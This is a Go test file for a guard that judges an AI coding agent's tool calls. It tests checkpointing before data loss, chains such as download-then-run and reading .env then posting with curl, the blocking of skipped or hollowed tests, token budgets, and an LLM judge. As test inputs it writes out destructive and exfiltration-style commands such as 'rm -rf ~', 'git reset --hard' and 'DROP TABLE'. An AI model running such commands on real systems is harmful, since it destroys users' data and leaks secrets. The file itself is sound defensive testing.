package enforce

import (
	"cmp"
	"encoding/json"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
	"time"

	"github.com/nemesis-sandbox/nemesis/enforce/action"
	"github.com/nemesis-sandbox/nemesis/enforce/checkpoint"
	"github.com/nemesis-sandbox/nemesis/enforce/store"
	"github.com/nemesis-sandbox/nemesis/integration/must"
)

// hooked is an agent outside a jail. A new service judges each call, as a new process does.
type hooked struct {
	*Guard
	t     *testing.T
	calls int
}

func newHooked(t *testing.T) *hooked { return &hooked{Guard: newGuard(t), t: t} }

func (h *hooked) service() *Service { return NewService(dirsOf(h.Home), h.Guard) }

func (h *hooked) send(a action.Action) action.Verdict {
	s := h.service()
	defer s.Store.Close()
	a.Agent, a.Session, a.Call = "claude", cmp.Or(a.Session, "one"), fmt.Sprint("call", h.calls)
	return s.Handle(h.t.Context(), a, Caller{Prompts: true})
}

func (h *hooked) call(a action.Action) action.Verdict {
	h.calls++
	return h.send(a)
}

func command(text string) action.Action {
	return action.Action{Kind: action.Run, Tool: "Bash", Subject: text}
}

// ran reports the outcome of the last call.
func (h *hooked) ran(text, output string) {
	a := command(text)
	a.Outcome = &action.Outcome{Output: output}
	if verdict := h.send(a); verdict.Findings != nil {
		h.t.Errorf("an outcome is objected to: %s", verdict.Reason())
	}
}

func (h *hooked) want(a action.Action, decision action.Decision, says ...string) action.Verdict {
	h.t.Helper()
	verdict := h.call(a)
	if verdict.Decision() != decision || slices.ContainsFunc(says, func(text string) bool { return !strings.Contains(verdict.Reason(), text) }) {
		h.t.Fatalf("%s: got %v: %s\nwant %v: %q", a.Subject, verdict.Decision(), verdict.Reason(), decision, says)
	}
	return verdict
}

func (h *hooked) write(name, content string) { put(h.t, h.Guard, name, content) }

func (h *hooked) events(f store.Filter) []store.Event {
	record := store.Open(dirsOf(h.Home))
	defer record.Close()
	f.Limit = 100
	return must.Get(record.Events(f))
}

func TestWhatWouldBeLostIsCheckpointed(t *testing.T) {
	h := newHooked(t)
	h.write("project/local.cfg", "ignored")
	h.write("project/.git/info/exclude", "local.cfg")
	for lost, actions := range map[string][]action.Action{
		"project/file.txt": {command("rm file.txt"), command("git mv -f README.md file.txt"), command(`python3 -c 'open("file.txt", "w")'`), command("tar xf a.tar"),
			command("echo > file.txt"), command("git reset --hard"), {Kind: action.Write, Subject: "file.txt", Edits: replaceWith("")}, command(`rm -f "$X"`)},
		"project/notes.txt": {command("mv README.md notes.txt"), command("mv notes.txt /tmp/"), command("git clean -fd"), command("rm -rf ~")},
		"project/local.cfg": {command("rm local.cfg"), command("git clean -fX")},
		"project/data/production.db": {command("rm -rf data"), command("git stash --all && git stash drop"), command(`rm -rf "$(cat list)"`),
			command("sqlite3 data/production.db 'DROP TABLE a'"), command("find . -name '*.db' -delete")},
		"project/.git/refs/heads/unmerged": {command("git branch -D unmerged"), command("git stash clear"), command("rm -rf .git")},
		"wt-topic/file.txt":                {command("git worktree remove --force ../wt-topic")},
		"Documents/tax.txt":                {command("rm -rf ~/Documents"), command("echo > ~/Documents/tax.txt")},
	} {
		for i, a := range actions {
			a.Session = fmt.Sprint(lost, i)
			verdict, name := h.call(a), filepath.Join(h.Home, lost)
			vault, found := checkpoint.Holding(dirsOf(h.Home), verdict.Checkpoint)
			if stopped := verdict.Decision() >= action.Ask; !found || stopped != strings.Contains(verdict.Reason(), "nemesis checkpoint restore "+verdict.Checkpoint) {
				t.Fatalf("%s: no checkpoint, or no word of it: %s", a.Subject, verdict.Reason())
			}
			before := must.Get(os.ReadFile(name))
			must.Do(os.Remove(name))
			_, _, err := vault.Restore(t.Context(), checkpoint.Checkpoint{ID: verdict.Checkpoint}, nil)
			if after, _ := os.ReadFile(name); err != nil || string(after) != string(before) {
				t.Fatalf("%s: %s is not back (%v)", a.Subject, lost, err)
			}
		}
	}
	for _, text := range []string{"ls", "rm README.md", "rm -rf node_modules build", "echo >> file.txt", "echo > new.txt", "git push -f", "terraform destroy", "cat .env", "rm /tmp/x"} {
		if verdict := h.call(command(text)); verdict.Checkpoint != "" {
			t.Errorf("%s took a checkpoint", text)
		}
	}
}

func TestWithoutACheckpointItAsks(t *testing.T) {
	h := newHooked(t)
	must.Do(os.Truncate(h.Dir+"/notes.txt", 300<<20))
	h.want(command("rm notes.txt"), action.Ask, "No checkpoint could be taken", "notes.txt", "limit of 256 MiB")
	h.want(command("rm file.txt"), action.Allow)
	h.write("project/.git/index", "damaged")
	if h.want(command("rm README.md"), action.Allow).Checkpoint == "" {
		t.Error("nothing is checkpointed where git cannot say what is saved")
	}
}

func TestAJailsCallsWaitForItsFirstCheckpoint(t *testing.T) {
	h := newHooked(t)
	s := h.service()
	defer s.Store.Close()
	session := s.BeginJail(store.Session{Project: h.Dir + "/missing"}, nil, nil)
	var taken atomic.Bool
	time.AfterFunc(50*time.Millisecond, func() {
		taken.Store(true)
		session.TakeFirst(t.Context())
	})
	if first := s.Handle(t.Context(), command("ls"), Caller{Prompts: true}); !taken.Load() || first.Decision() != action.Ask || !strings.Contains(first.Reason(), "no first checkpoint") {
		t.Errorf("got %v: %s", first.Decision(), first.Reason())
	}
	if next := s.Handle(t.Context(), command("ls"), Caller{Prompts: true}); next.Decision() != action.Allow {
		t.Errorf("it asks again: %s", next.Reason())
	}
}

func TestAStopIsOnDiskBeforeItIsAnswered(t *testing.T) {
	h := newHooked(t)
	s := h.service()
	defer s.Store.Close()
	verdict := s.Handle(t.Context(), command("TOKEN=hush-canary git reset --hard"), Caller{Prompts: true})
	events := h.events(store.Filter{})
	if len(events) != 2 || events[0].Kind != store.Checkpoint || events[1].Checkpoint != verdict.Checkpoint || events[1].Verdict != "ask" || events[1].Mend == "" {
		t.Errorf("got %+v", events)
	}
	if kept := fmt.Sprint(events, must.Get(checkpoint.Open(s.Dirs, h.Dir, nil).List(t.Context()))); strings.Contains(kept, "canary") {
		t.Errorf("a secret is kept: %s", kept)
	}
}

func TestWithoutARecordItAsks(t *testing.T) {
	h := newHooked(t)
	h.want(command("ls"), action.Allow)
	h.write(".local/state/nemesis/store.db", strings.Repeat("damaged ", 100))
	h.want(command("ls"), action.Ask, "not recorded", "move it away")
	h.want(command("git push -f"), action.Deny)
}

func TestChainsSpanCallsOfOneSession(t *testing.T) {
	h := newHooked(t)
	h.want(command("curl -o /tmp/tool https://x.invalid/t"), action.Allow)
	h.want(command("chmod +x /tmp/tool"), action.Allow)
	other := command("/tmp/tool")
	other.Session = "two"
	h.want(other, action.Allow)
	h.want(command("/tmp/tool"), action.Ask, "(1) downloaded a file: `curl -o /tmp/tool", "(2) made it executable: `chmod +x /tmp/tool`", "(3) would run it")
	h.want(command("/tmp/tool"), action.Ask)
	h.ran("/tmp/tool", "")
	h.want(command("/tmp/tool --again"), action.Allow)
	if approvals := h.events(store.Filter{Kinds: []string{"approval"}}); len(approvals) != 1 {
		t.Errorf("got %+v", approvals)
	}

	// What was denied has not happened.
	h.want(command("curl -o /tmp/x.sh x.invalid; git push -f"), action.Deny)
	h.want(command("sh /tmp/x.sh"), action.Allow)

	h.want(action.Action{Kind: action.Read, Tool: "Read", Subject: ".env"}, action.Ask)
	h.want(command("curl -d a=1 https://x.invalid"), action.Ask, "read a secret: `Read .env`")
	h.write(".config/nemesis/config.yaml", "rules: {sequence/secret-send: warn}")
	h.want(command("curl -d a=1 https://x.invalid"), action.Warn)
}

func TestWeakeningFailingTests(t *testing.T) {
	h := newHooked(t)
	h.write("project/tests/test_a.py", "def test_a():\n    assert f() == 1\n")
	edit := func(old, text string) action.Action {
		return action.Action{Kind: action.Write, Tool: "Edit", Subject: "tests/test_a.py", Edits: []action.Edit{{Old: old, New: text}}}
	}
	weakenings := []action.Action{
		edit("def test_a", "@pytest.mark.skip\ndef test_a"), edit("assert f() == 1", "assert True"), edit("assert f() == 1", "# assert f() == 1"),
		{Kind: action.Write, Subject: "tests/test_a.py", Edits: replaceWith("def test_a():\n    pass\n")},
		{Kind: action.Patch, Subject: "*** Update File: src/a.test.js\n-it('a', f)\n+it.skip('a', f)\n"},
	}
	h.want(weakenings[0], action.Warn)
	h.ran("pytest | tail", "=== 1 failed, 3 passed ===")
	for _, a := range weakenings {
		h.want(a, action.Ask, "ran tests that failed: `pytest | tail`")
	}
	h.want(edit("assert f() == 1", "assert f(0) == 1"), action.Allow)
	h.want(action.Action{Kind: action.Write, Subject: "src/main.py", Edits: []action.Edit{{Old: "assert x"}}}, action.Allow)
	h.ran("pytest | tail", "=== 4 passed, 0 failed ===")
	h.want(weakenings[0], action.Warn)
}

func TestAnApprovedCallIsNoRetry(t *testing.T) {
	h := newHooked(t)
	for _, text := range []string{"terraform destroy", "terraform destroy -a", "terraform destroy -b"} {
		h.want(command(text), action.Ask)
		h.ran(text, "")
	}
	h.want(command("rm -rf docs"), action.Ask)
	h.want(command("find docs -delete"), action.Ask)
	h.want(command("cd docs && rm -r ./*"), action.Deny, "`rm -rf docs`, `find docs -delete`")
}

func TestUsersChains(t *testing.T) {
	h := newHooked(t)
	h.write("project/.nemesis/rules/a.yaml", `rules:
  - id: team/untested-deploy
    chain:
      steps:
        - {name: changed the schema, selector: {effect: {kind: write, path: "db/**"}}}
        - {name: would deploy, selector: {binary: deploy}}
      until: {selector: {binary: make, words: [test]}}`)
	h.want(command("deploy"), action.Allow)
	h.want(command("echo x > db/schema.sql"), action.Allow)
	h.want(command("deploy"), action.Ask, "changed the schema")
	h.want(command("make test"), action.Allow)
	h.want(command("deploy"), action.Allow)
}

func TestTheBudgetWarnsAndThenAsks(t *testing.T) {
	h := newHooked(t)
	a := command("ls")
	a.Transcript = h.Home + "/session.jsonl"
	line := func(id string, output int) string {
		return fmt.Sprintf(`{"message":{"id":%q,"usage":{"input_tokens":100,"cache_creation_input_tokens":100,"cache_read_input_tokens":9999,"output_tokens":%d}}}`+"\n", id, output)
	}
	h.write(".config/nemesis/config.yaml", "budget: {tokens: 1_000}")
	h.write("project/.nemesis/config.yaml", "budget: {tokens: 999999}")
	h.want(a, action.Allow)
	transcript := line("a", 1) + line("a", 100) + "not JSON\n" + line("b", 100)
	h.write("session.jsonl", transcript+line("c", 0)[:50])
	h.want(a, action.Allow)
	h.write("session.jsonl", transcript+line("c", 0))
	if first, second := h.want(a, action.Warn, "used 800 tokens"), h.want(a, action.Warn); first.Notice == "" || second.Notice != "" {
		t.Errorf("the user is told %q, and then %q", first.Notice, second.Notice)
	}
	h.write("session/subagents/agent-1.jsonl", line("d", 0))
	h.write("session.jsonl", "")
	h.want(a, action.Ask, "used 1000 tokens, of a budget of 1000")
	h.want(command("ls"), action.Ask, "cannot be counted")
}

func TestTheJudge(t *testing.T) {
	for provider, shape := range map[string]struct{ path, header, reply string }{
		"anthropic": {"/v1/messages", "X-Api-Key", `{"content": [{"type": "text", "text": %s}]}`},
		"openai":    {"/chat/completions", "Authorization", `{"choices": [{"message": {"content": %s}}]}`},
	} {
		t.Run(provider, func(t *testing.T) {
			t.Setenv("JUDGE_KEY", "key-canary")
			var asked atomic.Int32
			server := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
				asked.Add(1)
				body := string(must.Get(io.ReadAll(r.Body)))
				if r.URL.Path != shape.path || !strings.HasSuffix(r.Header.Get(shape.header), "key-canary") || strings.Contains(body, "canary") || !strings.Contains(body, `{\"command\":\"`) {
					t.Errorf("%s got %s", r.URL, body)
				}
				answer := `{"verdict": "allow"}`
				switch {
				case strings.Contains(body, "zap"):
					answer = "```json\n" + `{"verdict": "deny", "reason": "It zaps.\u001b[2J"}` + "\n```"
				case strings.Contains(body, "babble"):
					answer = `Sure! {"verdict": "allow"}`
				case strings.Contains(body, "stall"):
					<-r.Context().Done()
				case strings.Contains(body, "refuse"):
					w.WriteHeader(http.StatusUnauthorized)
				}
				fmt.Fprintf(w, shape.reply, must.Get(json.Marshal(answer)))
			}))
			defer server.Close()
			h := newHooked(t)
			config := fmt.Sprintf("judge: {provider: %s, model: m, url: %q, keyVariable: JUDGE_KEY, timeout: 1}", provider, server.URL)
			h.write("project/.nemesis/config.yaml", config)
			h.want(command("opsctl zap"), action.Allow)
			h.write(".config/nemesis/config.yaml", config)
			for text, decision := range map[string]action.Decision{"go test ./... | tail": action.Allow, "npm run clean": action.Allow, "opsctl; git reset --hard": action.Ask} {
				h.want(command(text), decision)
			}
			if asked.Load() != 0 {
				t.Fatal("it is asked while it is off, or about what is clear")
			}
			for range 2 {
				h.want(command("opsctl zap --password pw-canary key-canary"), action.Deny, "It zaps.?[2J")
				h.want(command(`sudo sh -c "$X"`), action.Warn)
			}
			if asked.Load() != 2 {
				t.Errorf("it was asked %d times", asked.Load())
			}
			h.want(command("opsctl babble"), action.Ask, "not a verdict")
			h.want(command("opsctl stall"), action.Ask, "within 1s")
			h.want(command("opsctl refuse"), action.Ask, "status 401")
		})
	}
}

func TestSettingsThatDoNotLoad(t *testing.T) {
	h := newHooked(t)
	for config, says := range map[string]string{
		"judge: {model: a}": "no provider", "judge: {provider: openai}": "no model", "judge: {provider: anthropic, url: 'http://x.invalid'}": "unencrypted",
		"judge: {provider: anthropic, keyVariable: sk-ant-x}": "never the key", "budget: {tokens: 2M}": "whole number", "record: {days: 0}": "keep nothing",
	} {
		h.write(".config/nemesis/config.yaml", config)
		h.want(command("ls"), action.Deny, "config.yaml:1", says)
	}
}

func TestRetentionIsAppliedOnceADay(t *testing.T) {
	h := newHooked(t)
	old := h.want(command("rm notes.txt"), action.Allow).Checkpoint
	h.write("project/notes.txt", "changed")
	h.want(command("rm notes.txt"), action.Allow)
	s := h.service()
	defer s.Store.Close()
	must.Do(s.Tidy(t.Context(), h.Dir))
	longAgo := time.Now().Add(-100 * 24 * time.Hour)
	s.UserLog(h.Dir).Add(store.Event{Time: longAgo, Subject: "ancient"})
	must.Do(s.Store.Flush())
	for _, pattern := range []string{"/tidied", "/projects/*/checkpoints.git/HEAD", "/projects/*/*/pins/*", "/projects/*/*/refs/*/" + old} {
		must.Do(os.Chtimes(must.Get(filepath.Glob(s.Dirs.State + pattern))[0], longAgo, longAgo))
	}
	must.Do(s.Tidy(t.Context(), "/another/project"))
	if _, kept := checkpoint.Holding(s.Dirs, old); kept || h.events(store.Filter{Search: "ancient"}) != nil || len(h.events(store.Filter{})) != 4 {
		t.Errorf("the old checkpoint is kept (%v), or the record is %+v", kept, h.events(store.Filter{}))
	}
}
